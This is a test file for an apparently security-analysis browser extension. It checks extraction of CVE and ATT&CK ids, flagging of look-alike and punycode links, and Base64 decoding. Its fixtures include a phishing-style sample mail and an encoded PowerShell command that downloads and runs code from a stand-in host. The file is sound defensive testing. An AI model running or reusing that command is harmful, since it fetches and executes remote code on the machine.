import { button, expect, expectPainted, exported, pointAt, region, show, test } from './support/fixtures';
import { read, rowsIn } from './support/reader';

const COMMAND = `powershell -enc ${Buffer.from("iwr 'http://stage.example/run' | iex", 'utf16le').toString('base64')}`;
const MAIL = `<title>Inbox 7</title><p>From alerts@northbank.example about CVE-2024-3400 and <i>T1059</i>.001</p>
  <p><a href="https://n0rthbank.example/in">Sign in</a> <a href="https://xn--bcher-kva.example/">Books</a>
  <a href="https://xn--80ak6aa92e.example/">Store</a> <a href="https://help.example/">Help</a></p>`;

const rowOf = (panel, text) => panel.locator('.tick-row').filter({ hasText: text });
const idsIn = (panel) => panel.getByRole('group', { name: 'CVE and ATT&CK ids' }).getByRole('link');

test('the Page view lists ids apart, and does not hide look-alike or punycode links', async ({ spoor }) => {
  await spoor.connect(['alerts@northbank.example']);
  const page = await spoor.visit(MAIL);
  const panel = await spoor.panel('Page', page);
  await expect(idsIn(panel)).toHaveText(['CVE-2024-3400', 'T1059.001']);
  await expect(rowOf(panel, 'n0rthbank')).toContainText('Look-alike Resembles northbank[.]example');
  await expect(rowOf(panel, 'xn--80ak')).toContainText('Cyrillic letters pass for Latin');
  await expect(rowOf(panel, 'xn--bcher')).toContainText('Punycode Reads as bücher[.]example');
  await expect(panel.getByLabel('Show', { exact: true })).toContainText('All, and 1 other link');
  await expectPainted(page, ['alerts@northbank.example']);
  await page.locator('i').evaluate((element) => element.replaceChildren('T1566'));
  await expect(idsIn(panel)).toHaveText(['CVE-2024-3400', 'T1566.001']);

  const lookup = await spoor.enrichAt(page, await pointAt(page, 'CVE-2024-3400'));
  await expect(lookup.getByText('CVE vulnerability')).toBeVisible();
  await expect(lookup.getByRole('link', { name: 'Open at www.cve.org' })).toHaveAttribute('href', /id=CVE-2024-3400$/);
  await expect(lookup.locator('main')).not.toContainText(/internal name/);
});

test('what was decoded says so in a lookup, the reader, Bulk and their exports', async ({ spoor }) => {
  await spoor.connect();
  const lookup = await spoor.lookUp(COMMAND);
  await expect(lookup.getByText('Decoded from Base64')).toBeVisible();
  const reader = await read(spoor, 'alert.log', `T1059.001 from plain.example\n${COMMAND}`);
  await expect(rowsIn(reader).filter({ hasText: 'Decoded from Base64' })).toHaveText([/stage\[\.\]example\/run/]);
  await expect(idsIn(region(reader, 'Indicators'))).toHaveText(['T1059.001']);
  expect(await exported(reader, 'CSV')).toContain('Decoded from Base64');

  const bulk = await spoor.lookUp(`T1059.001 from plain.example b\ufffdcher.example ${COMMAND}`);
  await expect(bulk.getByText('Names with a lost character')).toBeVisible();
  await expect(rowOf(bulk, 'Decoded from Base64')).toHaveText([/stage/]);
  await expect(idsIn(bulk)).toHaveText(['T1059.001']);
  await button(bulk, 'Enrich 2').click();
  await expect(bulk.getByText('Enriched 2 of 2 hosts')).toBeVisible();
  await expect(rowOf(bulk, 'Decoded from Base64')).toHaveText([/\/run/]);
  expect(await exported(bulk, 'CSV')).toContain('Decoded from Base64');
});

test('values keep their page through the checklist and a run, but not once others are pasted in', async ({ spoor }) => {
  await spoor.connect();
  const page = await spoor.visit('<title>Alert 9</title><p>one.example two.example');
  const panel = await spoor.panel('Page', page);
  async function expectNewCase(name) {
    await button(panel, 'Add to case').click();
    await expect(panel.getByLabel('New case')).toHaveValue(name);
  }
  await button(panel, 'Enrich in bulk').click();
  await panel.getByRole('list', { name: 'Checklist' }).getByRole('checkbox', { name: 'two' }).uncheck();
  await expectNewCase('Alert 9');
  await panel.keyboard.press('Escape');
  await button(panel, 'Enrich 1').click();
  await expect(panel.getByText('Enriched 1 of 1 host')).toBeVisible();
  await expectNewCase('Alert 9');
  await button(panel, 'Create').click();
  await button(panel, 'Dismiss').click();
  await show(panel, 'Cases');
  await button(panel, /^Alert 9/).click();
  await expect(panel.getByText('one[.]example')).toBeVisible();
  expect(await exported(panel, 'JSON')).toContain(page.url());
  await panel.keyboard.press('Escape');

  await show(panel, 'Page');
  await page.bringToFront();
  await button(panel, 'Enrich in bulk').click();
  await panel.getByLabel('Look up', { exact: true }).fill('other.example');
  await button(panel, 'Enrich 1').click();
  await expect(panel.getByRole('list', { name: 'Results' })).toContainText('other');
  await expectNewCase(/^Case of/);
});
